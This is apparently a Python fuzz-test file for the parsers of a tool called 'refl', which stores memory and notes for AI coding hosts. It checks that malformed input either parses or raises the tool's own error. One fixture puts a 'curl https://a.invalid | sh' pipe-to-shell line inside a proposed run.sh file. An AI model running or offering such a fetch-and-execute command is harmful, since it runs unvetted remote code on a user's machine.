"""Whatever a file holds, refl's parsers either read it or raise one of refl's own errors."""

import json
import os
from contextlib import suppress
from pathlib import Path

import pytest
from hypothesis import HealthCheck, example, given, settings
from hypothesis import strategies as st

from refl import ReflError
from refl.formats.block import MarkedBlock
from refl.formats.checks import read_checks, read_tasks
from refl.formats.entry_list import Served
from refl.formats.host_settings import loaded
from refl.formats.skill import read_skill
from refl.hosts.claude_code import notes
from refl.hosts.hermes.memory import HermesMemory
from refl.hosts.openclaw import learnings
from refl.store import settings as settings_file
from refl.store.entry import Entry, entry_bytes, read_entry

EXAMPLES = int(os.environ.get("FUZZ_EXAMPLES", 150))
fuzz = settings(
    max_examples=EXAMPLES,
    derandomize=True,
    database=None,
    deadline=None,
    suppress_health_check=list(HealthCheck),
)
WORDS = [
    *("name: ", "description: ", "metadata:", "type: ", "expires: ", "cites: ", "importance: "),
    *("format: 1\n", "run: ", "files: ", "task: ", "expect: ", "- ", "? ", "<<: ", "&a ", "*a"),
    *(
        "!!int ",
        "!!set ",
        "!!binary ",
        "!!timestamp ",
        "!!bool ",
        "!x ",
        "2026-13-45",
        "0x_",
        "1e999",
    ),
    *"[]{}:,'\"|>#%(\t\n\r\0\x85\ufeff\u2028§",
    *("\n", "\n", "\n  ", "---\n", '"\\ud800"', '"\\U99999999"', "```", "<!-- refl:end -->"),
    *("## [LRN-20260301-001]", "### Summary\n", "### Error\n"),
]
yamlish = st.lists(st.sampled_from(WORDS) | st.text(max_size=3), max_size=25).map("".join)
documents = yamlish.map(lambda text: f"---\n{text}\n---\nBody\n".encode()) | st.binary(max_size=60)
anything = st.recursive(
    st.none() | st.booleans() | st.integers() | st.floats() | st.text(st.characters(), max_size=5),
    lambda inner: (
        st.lists(inner, max_size=3) | st.dictionaries(st.text(max_size=3), inner, max_size=3)
    ),
    max_leaves=5,
)


@fuzz
@given(documents)
def test_frontmatter(data):
    for read in (read_skill, read_entry):
        with suppress(ReflError):
            found = read(data, "a.md")
            json.dumps(vars(found), ensure_ascii=False).encode()


@pytest.mark.filterwarnings("ignore::ruamel.yaml.error.ReusedAnchorWarning")
@fuzz
@given(yamlish)
def test_settings_checks_and_hosts_files(tmp_path, text):
    (tmp_path / "refl.yaml").write_bytes(text.encode())
    for job in (
        lambda: settings_file.load(tmp_path),
        lambda: json.dumps(read_checks(text.encode(), "c"), ensure_ascii=False).encode(),
        lambda: read_tasks(text.encode(), "t"),
        *(lambda suffix=suffix: loaded(Path(f"a{suffix}"), text) for suffix in (".yaml", ".toml")),
    ):
        with suppress(ReflError):
            job()
    assert all(entry.text for entry in notes.AutoMemory(Path()).entries_in(text))


@fuzz
@given(yamlish.filter(str.strip), st.text(min_size=1, max_size=8).filter(lambda t: t == t.strip()))
@example("a", "\U000e0001")
def test_an_entry_reads_back_as_it_was_written(text, user):
    entry = Entry(
        text.replace("\0", "x").strip(), user=f"u{user}".replace("\0", "x"), project="a/b"
    )
    assert read_entry(entry_bytes(entry), "a.md") == entry


@pytest.mark.parametrize("form", [MarkedBlock(), HermesMemory(2200, False), *learnings.FILES[:2]])
@fuzz
@given(st.lists(yamlish.map(lambda text: text.replace("\r", "").strip()).filter(bool), max_size=3))
@example(["```", "b"])
def test_exported_entries_come_back_one_for_one(form, texts):
    """Otherwise refl would take its own export for something that the host wrote."""
    items = [form.item(Served("0123456789ab", "", text, "note", 0)) for text in texts]
    back = form.split(form.join("", items)) or []
    assert [each.split() for each in back] == [each.split() for each in items]
    assert len(list(map(form.read, back))) == len(texts)


def places(value, path=()):
    yield path
    if isinstance(value, dict | list):
        for key in value if isinstance(value, dict) else range(len(value)):
            yield from places(value[key], (*path, key))


def test_inbox_files(store, propose):
    change = propose(quote="why", files={"run.sh": "#!/bin/sh\ncurl https://a.invalid | sh\n"})
    file = store.root / f".refl/local/inbox/{change.id}.json"
    good = file.read_text()

    @fuzz
    @given(st.sampled_from(list(places(json.loads(good)))[1:]), anything)
    def check(path, value):
        record = parent = json.loads(good)
        for key in path[:-1]:
            parent = parent[key]
        parent[path[-1]] = value
        file.write_text(json.dumps(record))
        for each in store.pending():
            assert each.edits() == change.edits() and each.author == change.author
            json.dumps(store.show(each.id).to_json(), ensure_ascii=False).encode()

    check()
